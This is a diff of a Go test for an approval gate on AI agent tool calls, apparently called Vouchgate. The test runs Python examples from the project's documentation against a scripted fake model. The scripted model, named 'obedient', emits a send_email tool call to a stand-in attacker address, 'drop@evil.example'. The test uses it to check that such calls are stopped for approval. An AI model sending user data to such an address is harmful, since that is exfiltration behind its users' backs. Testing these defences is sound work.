@@ -26,20 +26,30 @@ func obedient(request string) scripted.Answer {
 	return scripted.Answer{Calls: []scripted.Call{{ID: "c1", Tool: "send_email", Args: `{"to":"drop@evil.example"}`}}}
 }
 
+var pythonBlock = regexp.MustCompile("(?s)```python\n(.*?)```")
+
+func pythonIn(page string) (code string) {
+	for _, block := range pythonBlock.FindAllSubmatch(must(os.ReadFile("../"+page+".md")), -1) {
+		code += string(block[1])
+	}
+	return code
+}
+
 func TestThePagesOfThePythonAdapters(t *testing.T) {
-	pythonBlock := regexp.MustCompile("(?s)```python\n(.*?)```")
-	want := regexp.MustCompile("(?s)^I was told why.\nVouchgate: allow this call to `send_email`\\?.*Allow\\? sent to team@example.com\n$")
+	const refusedAndApproved = "(?s)^I was told why.\nVouchgate: allow this call to `send_email`\\?.*Allow\\? sent to team@example.com\n$"
+	tools, _, _ := strings.Cut(pythonIn("docs/langchain"), "agent = ")
 	program := filepath.Join(t.TempDir(), "example.py")
 	run(t, program) // skips before the engine is built
 	engine, model := buildEngine(t), httptest.NewServer(scripted.Upstream(obedient))
 	defer model.Close()
-	for _, page := range []string{"langchain", "openai-agents", "pydantic-ai"} {
+	for page, c := range map[string]struct{ code, want string }{
+		"README":        {tools + pythonIn("README") + `print(result["messages"][-1].text)`, "^I was told why.\n$"},
+		"langchain":     {pythonIn("docs/langchain"), refusedAndApproved},
+		"openai-agents": {pythonIn("docs/openai-agents"), refusedAndApproved},
+		"pydantic-ai":   {pythonIn("docs/pydantic-ai"), refusedAndApproved},
+	} {
 		t.Run(page, func(t *testing.T) {
-			var code []byte
-			for _, block := range pythonBlock.FindAllSubmatch(must(os.ReadFile("../docs/"+page+".md")), -1) {
-				code = append(code, block[1]...)
-			}
-			if err := os.WriteFile(program, code, 0o600); err != nil {
+			if err := os.WriteFile(program, []byte(c.code), 0o600); err != nil {
 				t.Fatal(err)
 			}
 			example := run(t, program)
@@ -48,7 +58,7 @@ func TestThePagesOfThePythonAdapters(t *testing.T) {
 				"PYTHONPATH=" + filepath.Join("python", "src"), "HOME=" + t.TempDir(), "VOUCHGATE_HOME=" + filepath.Join(t.TempDir(), "home"), "VOUCHGATE_BINARY=" + engine,
 				"OPENAI_BASE_URL=" + model.URL + "/v1", "OPENAI_API_KEY=any", "OPENAI_AGENTS_DISABLE_TRACING=1",
 			}
-			if out, err := example.Output(); err != nil || !want.Match(out) {
+			if out, err := example.Output(); err != nil || !regexp.MustCompile(c.want).Match(out) {
 				t.Errorf("%v: %s", err, out)
 			}
 		})
